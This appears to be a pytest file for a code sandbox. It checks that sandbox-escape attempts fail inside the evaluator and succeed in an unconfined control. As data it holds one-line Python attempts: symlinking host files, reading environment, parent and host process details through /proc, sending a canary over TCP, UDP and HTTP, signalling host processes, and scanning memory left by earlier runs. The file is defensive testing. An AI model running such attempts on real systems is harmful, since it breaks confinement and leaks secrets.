"""Code tries to get out of its evaluator. The control is the same code in a plain interpreter.

The code has the names in programs.py. Where success has no other effect, it prints the canary.
"""

import subprocess
import textwrap
from concurrent.futures import ThreadPoolExecutor
from dataclasses import dataclass
from errno import EACCES, ECONNREFUSED, ENOENT, ENOSYS, EPERM, EROFS, ESRCH

import pytest

from exfiltration.cases import Case, Kind, table
from exfiltration.programs import confined, meeting_times, unconfined
from exfiltration.scene import outcome


@dataclass
class Code(Case):
    attempt: str
    errors: tuple = ()  # One of these errnos must show in the reply. With none, the run must end as ok.
    plant: str = ""  # What another run does


def assert_stopped(scene, case, reply):
    scene.assert_contained(scene.received(reply))
    if case.errors:
        assert any(b"[Errno %d]" % number in reply.body for number in case.errors), reply.body
    else:
        assert outcome(reply) == "ok", reply.body
    assert reply.json["files"] == []


FILES = [
    Code(Kind.FILES, "link to a host file", "os.symlink(FILE, 'out')"),
    Code(Kind.FILES, "link to a host folder", "os.symlink(FOLDER, 'out')"),
    Code(Kind.FILES, "link to an input", "os.mkdir('a'); os.symlink(inputs['x'].path, 'a/out')"),
    Code(
        Kind.FILES,
        "relative link among special files",
        "os.mkfifo('fifo'); socket.socket(socket.AF_UNIX).bind('s'); os.symlink('../' * 30 + FILE, 'out')",
    ),
    Code(
        Kind.FILES,
        "file swapped for a link at exit",
        "open('out', 'w').close(); os.symlink(FILE, 'link'); atexit.register(os.rename, 'link', 'out')",
    ),
    Code(Kind.FILES, "hard link to a host file", "os.link(FILE, 'out')", (ENOENT,)),
    Code(Kind.FILES, "write through a link", "os.symlink(FILE, 'out'); open('out', 'w')", (ENOENT,)),
    Code(
        Kind.FILES,
        "change an input",
        "os.chmod(inputs['x'].path, 0o600); open(inputs['x'].path, 'a')",
        (EROFS, EACCES),
    ),
]
INHERITANCE = [
    Code(Kind.INHERITANCE, "own environment", "print(os.environ, open('/proc/self/environ').read())"),
    Code(
        Kind.INHERITANCE,
        "inherited descriptor",
        "print(open(f'/proc/self/fd/{HELD_FD}').read())",
        (ENOENT,),
    ),
    Code(
        Kind.INHERITANCE,
        "environment of the parent",
        "print(open(f'/proc/{os.getppid()}/environ').read())",
        (EACCES,),
    ),
    Code(
        Kind.INHERITANCE,
        "descriptor of the parent",
        "print(open(f'/proc/{os.getppid()}/fd/{HELD_FD}').read())",
        (EACCES,),
    ),
    Code(
        Kind.INHERITANCE,
        "root of the parent",
        "print(open(f'/proc/{os.getppid()}/root{FILE}').read())",
        (EACCES,),
    ),
    Code(Kind.INHERITANCE, "above the working folder", "print(open('../' * 30 + FILE).read())", (ENOENT,)),
]
UNCONFINED_CODE = [
    Code(Kind.UNCONFINED_CODE, "thread", "threading.Thread(target=send).start()", (EPERM,)),
    Code(Kind.UNCONFINED_CODE, "forked child", "os.wait() if os.fork() else (send(), os._exit(0))", (EPERM,)),
    Code(
        Kind.UNCONFINED_CODE,
        "new interpreter",
        "subprocess.run([sys.executable, '-Sc', f'import socket; socket.create_connection({TCP})'])",
        (EPERM,),
    ),
    Code(Kind.UNCONFINED_CODE, "exit handler", "atexit.register(send)", (EPERM,)),
    Code(
        Kind.UNCONFINED_CODE, "repr of the result", "result = type('R', (), {'__repr__': send})()", (EPERM,)
    ),
    Code(
        Kind.UNCONFINED_CODE, "text of an error", "raise type('E', (Exception,), {'__str__': send})", (EPERM,)
    ),
]
KERNEL = [
    Code(Kind.KERNEL, "TCP", "socket.create_connection(TCP, 5).sendall(CANARY.encode())", (EPERM,)),
    Code(Kind.KERNEL, "UDP", "socket.socket(type=socket.SOCK_DGRAM).sendto(CANARY.encode(), UDP)", (EPERM,)),
    Code(
        Kind.KERNEL,
        "HTTP library",
        "import urllib.request; urllib.request.urlopen(URL, CANARY.encode(), 5)",
        (EPERM,),
    ),
    Code(
        Kind.KERNEL,
        "netlink through libc",
        "checked(libc.socket(socket.AF_NETLINK, socket.SOCK_RAW, 0)); print(CANARY)",
        (EPERM,),
    ),
    Code(Kind.KERNEL, "abstract socket", "socket.socket(socket.AF_UNIX).connect(ABSTRACT)", (ECONNREFUSED,)),
    Code(
        Kind.KERNEL,
        "datagram to a host socket",
        "socket.socket(socket.AF_UNIX, socket.SOCK_DGRAM).sendto(CANARY.encode(), UNIX_DATAGRAM)",
        (ENOENT,),
    ),
    Code(Kind.KERNEL, "namespace call", "checked(libc.unshare(0)); print(CANARY)", (ENOSYS,)),
    Code(Kind.KERNEL, "file notifications", "checked(libc.inotify_init()); print(CANARY)", (ENOSYS,)),
    Code(Kind.SOCKET_PROXY, "daemon socket", "socket.socket(socket.AF_UNIX).connect(UNIX)", (ENOENT,)),
]


@table(*FILES, *INHERITANCE, *UNCONFINED_CODE, *KERNEL)
def test_alone(case, scene, tmp_path):
    assert_stopped(scene, case, confined(scene, case.attempt))
    scene.assert_noticed(unconfined(scene, tmp_path, case.attempt))


@pytest.fixture
def bystander(scene):
    """A process on the host, with the canary among its arguments."""
    command = ["/bin/sh", "-c", "echo; read line", scene.canary]
    with subprocess.Popen(command, stdin=subprocess.PIPE, stdout=subprocess.PIPE, env={}) as process:
        process.stdout.readline()
        yield process


@table(
    Code(
        Kind.INHERITANCE,
        "arguments of a host process",
        "print(open(f'/proc/{PID}/cmdline').read())",
        (ENOENT,),
    ),
    Code(Kind.KERNEL, "signal to a host process", "os.kill(PID, 15); print(CANARY)", (ESRCH,)),
)
def test_beside_a_host_process(case, scene, bystander, tmp_path):
    assert_stopped(scene, case, confined(scene, case.attempt, PID=bystander.pid))
    assert bystander.poll() is None
    scene.assert_noticed(unconfined(scene, tmp_path, case.attempt, PID=bystander.pid))


SCRATCH = "[f'{folder}/{NAME}' for folder in ('.', tempfile.gettempdir(), os.environ['HOME'], '/dev/shm')]"
LEAVE_FILES = f"for path in {SCRATCH}: open(path, 'w').write(CANARY)"
FIND_FILES = f"for path in filter(os.path.exists, {SCRATCH}): print(open(path).read()); os.remove(path)"
LISTEN = "server = socket.create_server('\\0' + NAME, family=socket.AF_UNIX)"
CALL = "socket.socket(socket.AF_UNIX).connect('\\0' + NAME); print(CANARY)"
# The seeker has the canary too, so what is left in memory is the canary reversed.
SEARCH_MEMORY = """
    import re
    for line in open("/proc/self/maps").readlines():
        if " rw-p " in line and " 00:00 0 " in line:
            start, end = (int(edge, 16) for edge in line.split()[0].split("-"))
            memory = (ctypes.c_char * (end - start)).from_address(start)
            for found in re.findall(rb"[0-9a-f]{18}yranac", memory):
                print(found[::-1])
"""


def both(case):
    """For the control, in which one interpreter serves both runs."""
    return f"{textwrap.dedent(case.plant)}\n{textwrap.dedent(case.attempt)}"


@table(
    Code(Kind.SHARED_STATE, "files of an earlier run", FIND_FILES, plant=LEAVE_FILES),
    Code(Kind.SHARED_STATE, "memory of an earlier run", SEARCH_MEMORY, plant="os.kept = CANARY[::-1]"),
    Code(
        Kind.SHARED_STATE,
        "function patched by an earlier run",
        "print(os.getcwd(), os.environ.get('KEPT'))",
        plant="os.getcwd = lambda: CANARY; os.environ['KEPT'] = CANARY",
    ),
    Code(
        Kind.SHARED_STATE,
        "daemon of an earlier run",
        CALL,
        (ECONNREFUSED,),
        plant=f"""
            {LISTEN}
            if os.fork() == 0:
                os.setsid(), server.settimeout(10), server.accept()
                os._exit(0)
            server.close()
        """,
    ),
)
def test_after_another_run(case, scene, tmp_path):
    assert outcome(confined(scene, case.plant)) == "ok"
    assert_stopped(scene, case, confined(scene, case.attempt))
    scene.assert_noticed(unconfined(scene, tmp_path, both(case)))


@table(
    Code(Kind.SHARED_STATE, "files of a concurrent run", FIND_FILES, plant=LEAVE_FILES),
    Code(Kind.SHARED_STATE, "socket of a concurrent run", CALL, (ECONNREFUSED,), plant=LISTEN),
)
def test_during_another_run(case, scene, tmp_path):
    hold = "start = time.time(); wait_until(MOMENT + 0.1 + (MOMENT - start) / 8); [start, time.time()]"
    holder = f"{case.plant}\n{hold}"
    seeker = f"wait_until(MOMENT); atexit.register(lambda: print(time.time()))\n{case.attempt}"
    for moment in meeting_times(scene.gateway):
        with ThreadPoolExecutor() as pool:
            held = pool.submit(confined, scene, holder, MOMENT=moment)
            reply = confined(scene, seeker, MOMENT=moment)
        assert_stopped(scene, case, reply)
        start, end = held.result().json["result"]
        if start < moment and float(reply.json["stdout"]) < end:
            break
    scene.assert_noticed(unconfined(scene, tmp_path, both(case)))
